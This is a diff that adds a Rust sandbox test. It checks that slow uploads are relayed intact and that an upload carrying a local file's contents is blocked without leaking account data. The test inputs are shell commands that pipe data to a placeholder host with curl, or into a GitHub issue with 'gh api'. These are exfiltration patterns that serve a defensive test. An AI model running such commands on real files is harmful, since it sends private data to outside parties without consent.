@@ -127,3 +127,24 @@ fn a_slow_upload_arrives_whole_and_one_that_is_private_early_or_ends_soon_sends_
     sandbox.passes(&format!("(echo first; sleep 2.5; echo last) | {upload}"));
     assert!(sandbox.recorder.take().ends_with(b"\r\n\r\nfirst\nlast\n"));
 }
+
+#[test]
+fn forms_and_gh_bodies_are_relayed_too() {
+    std::thread::scope(|scope| {
+        for call in [
+            "curl -s -F f=@<(WRITER) http://a.example/",
+            "WRITER | curl -sT . http://a.example/",
+            "WRITER | gh api repos/o/r/issues --input -",
+        ] {
+            scope.spawn(move || {
+                let sandbox = Sandbox::new();
+                sandbox.passes(&call.replace("WRITER", "(echo first; sleep 2.5; echo last)"));
+                assert!(String::from_utf8_lossy(&sandbox.recorder.take()).contains("first\nlast\n"), "{call}");
+                // This writer never ends, so only a relay comes to a verdict.
+                let endless = call.replace("WRITER", "(cat data/note.md; while echo more; do sleep 0.1; done)");
+                assert_eq!(sandbox.guarded(&endless).status, 126, "{call}");
+                assert!(!String::from_utf8_lossy(&sandbox.recorder.take()).contains("Acct-"), "{call}");
+            });
+        }
+    });
+}
